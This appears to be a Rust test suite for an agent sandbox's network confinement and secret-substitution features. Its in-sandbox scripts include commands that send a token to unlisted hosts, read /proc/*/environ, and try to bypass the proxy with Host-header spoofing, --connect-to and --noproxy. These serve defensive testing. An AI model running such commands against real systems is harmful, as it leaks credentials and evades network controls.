//! What a confined agent can reach, and what becomes of its keys.

use serde_json::{Value, json};

use super::lab::{LOCAL_PORT, PROXY_PORT, PUBLIC};
use super::{Lab, User, shell_colony};
use crate::support::*;

for_each_user! {
    only_listed_hosts_are_reached
    a_wildcard_reaches_no_private_address
    a_key_goes_only_to_its_host_and_never_comes_back
    streams_and_websockets_pass_as_they_come
    the_launchers_own_proxy_is_used
}

const KEY: &str = "tok_Zq8/w3+Lm0vTb7NcY4kPd9";
const WITH_A_KEY: &str =
    "{network: [other.example], secrets: {TOKEN: [api.example, 'localhost:5432']}}";

fn get(url: &str) -> String {
    format!("curl -fsS --max-time 20 -o /dev/null {url}")
}

fn only_listed_hosts_are_reached(user: User) {
    let lab = Lab::new(
        user,
        shell_colony(
            &format!("{{network: [api.example, 'localhost:{LOCAL_PORT}']}}"),
            "",
        ),
    );
    let _servers = lab.servers();
    for url in [
        "https://api.example",
        "http://api.example",
        "http://localhost:5432",
        "http://127.0.0.1:5432",
    ] {
        lab.confined(&get(url)).ok();
    }

    let refused = lab.stops("", &get("https://other.example"));
    assert_eq!(
        refused["sandbox"],
        json!({"refusedHosts": ["other.example"]})
    );
    has_all(
        text(&refused["hint"]),
        &["sandbox: {network: [other.example]}"],
    );
    let record: Value = lab.record_json(&refused, "network.ndjson");
    has_fields(
        &record,
        json!({"host": "other.example", "port": 443, "verdict": "refused", "connections": 1}),
    );

    let closed_port = lab.stops("", &get(&format!("http://localhost:{PROXY_PORT}")));
    has_all(
        text(&closed_port["hint"]),
        &[r#"network: ["localhost:3128"]"#],
    );
    for around in [
        "http://api.example:5432".into(),
        format!("--noproxy '*' http://{PUBLIC}"),
        "-H 'Host: other.example' http://api.example".into(),
        "--connect-to other.example:443:api.example:443 https://other.example".into(),
    ] {
        lab.stops("", &get(&around));
    }

    let socket = lab.outside("run/daemon.sock");
    let listen = "import socket, sys; s = socket.socket(socket.AF_UNIX); s.bind(sys.argv[1]); s.listen(); print('ready', flush=True); s.accept()";
    let daemon = Running::start(
        &mut lab.command("python3", &["-c", listen, socket.to_str().unwrap()]),
        b"",
    );
    daemon.wait_for("ready");
    lab.stops(
        "",
        &format!(
            "python3 -c 'import socket; socket.socket(socket.AF_UNIX).connect(\"{}\")'",
            socket.display()
        ),
    );
}

fn a_wildcard_reaches_no_private_address(user: User) {
    let lab = Lab::new(
        user,
        shell_colony("{network: ['*', '*.docs.example', linked.example]}", ""),
    );
    let _servers = lab.servers();
    lab.confined(&get("https://a.docs.example")).ok();
    lab.confined(&get("https://other.example")).ok();
    for url in [
        "https://inner.docs.example",
        "http://10.9.8.7",
        "http://linked.example",
        "--noproxy '' http://127.0.0.2",
    ] {
        lab.stops("", &get(url));
    }

    let named = Lab::new(user, shell_colony("{network: [inner.docs.example]}", ""));
    let _servers = named.servers();
    named.confined(&get("https://inner.docs.example")).ok();
}

fn a_key_goes_only_to_its_host_and_never_comes_back(user: User) {
    let lab = Lab::new(user, shell_colony(WITH_A_KEY, "").env("TOKEN", KEY));
    let _servers = lab.servers();
    let code = r#"printf %s "$TOKEN" > seen; bearer="Authorization: Bearer $TOKEN"
        curl -fsSi -H "$bearer" -d "$TOKEN" "https://api.example/?key=$TOKEN" >> replies
        curl -fsSi -u "me:$TOKEN" https://api.example >> replies
        for url in http://localhost:5432 https://other.example http://api.example; do curl -fsSi -H "$bearer" $url >> replies; done
        cat /proc/[0-9]*/environ >> replies 2>/dev/null || true"#;
    lab.confined(code).ok();

    let stand_in = lab.read("seen");
    assert!(stand_in != KEY && stand_in.len() == KEY.len() && stand_in.starts_with("tok_"));
    let requests = lab.requests();
    has_fields(
        &requests[0],
        json!({"path": "/?key=tok_Zq8%2Fw3%2BLm0vTb7NcY4kPd9", "body": stand_in}),
    );
    let real_login = base64::Engine::encode(
        &base64::engine::general_purpose::STANDARD,
        format!("me:{KEY}"),
    );
    let sent = Vec::from_iter(
        requests
            .iter()
            .map(|request| text(&request["headers"]["authorization"])),
    );
    let [real, unreal] = [KEY, &stand_in].map(|key| format!("Bearer {key}"));
    assert_eq!(
        sent,
        [
            &real,
            &format!("Basic {real_login}"),
            &real,
            &unreal,
            &unreal
        ]
    );
    let replies = lab.read("replies");
    assert!(
        replies.contains(&stand_in)
            && !replies.contains("Lm0vTb7NcY4kPd9")
            && !replies.contains(&real_login)
    );

    lab.stops("", &get("-H 'Host: other.example' https://api.example"));
    lab.shell("--no-sandbox", r#"printf %s "$TOKEN" > seen"#)
        .ok();
    assert_eq!(lab.read("seen"), KEY);
}

fn streams_and_websockets_pass_as_they_come(user: User) {
    const WEBSOCKET: &str = r#"
import os, socket, ssl, urllib.parse
proxy = urllib.parse.urlparse(os.environ["HTTPS_PROXY"])
plain = socket.create_connection((proxy.hostname, proxy.port))
plain.sendall(b"CONNECT api.example:443 HTTP/1.1\r\n\r\n")
plain.recv(4096)
context = ssl.create_default_context()
context.verify_flags |= ssl.VERIFY_X509_STRICT
line = context.wrap_socket(plain, server_hostname="api.example").makefile("rwb", 0)
line.write(f"GET /ws HTTP/1.1\r\nHost: api.example\r\nConnection: Upgrade\r\nUpgrade: websocket\r\nAuthorization: {os.environ['TOKEN']}\r\n\r\n".encode())
while line.readline().strip(): pass
line.write(b"ping\n")
print(line.readline().decode().replace(os.environ["TOKEN"], "stand-in"))
"#;
    let lab = Lab::new(
        user,
        shell_colony(WITH_A_KEY, "")
            .file("ws.py", WEBSOCKET)
            .env("TOKEN", KEY),
    );
    let _servers = lab.servers();
    assert_eq!(lab.answer("", "python3 ws.py"), "ping stand-in");
    assert_eq!(lab.requests()[0]["headers"]["authorization"], KEY);

    let run = lab.spawn(
        "bee run s -b",
        &["curl -fsSN https://api.example/stream > got"],
    );
    eventually("the first line", || {
        (lab.has("got") && lab.read("got") == "first\n").then_some(())
    });
    lab.write(lab.outside("go"), "");
    run.wait().ok();
    assert_eq!(lab.read("got"), "first\nsecond\n");
}

fn the_launchers_own_proxy_is_used(user: User) {
    let proxy = format!("http://me:proxy-pass-9@127.0.0.1:{PROXY_PORT}");
    let colony = shell_colony(WITH_A_KEY, "")
        .env("TOKEN", KEY)
        .env("HTTPS_PROXY", &proxy)
        .env("http_proxy", &proxy);
    let lab = Lab::new(user, colony);
    let _servers = lab.servers();
    let urls = [
        "https://api.example",
        "https://other.example",
        "http://other.example/a",
    ];
    lab.confined(&format!(
        "{}; ! env | grep proxy-pass",
        urls.map(get).join("; ")
    ))
    .ok();

    let through = lab
        .requests()
        .into_iter()
        .filter(|request| request["port"] == PROXY_PORT);
    let targets = Vec::from_iter(through.map(|request| request["path"].clone()));
    assert_eq!(
        targets,
        [
            "api.example:443",
            "other.example:443",
            "http://other.example:80/a"
        ]
    );
}
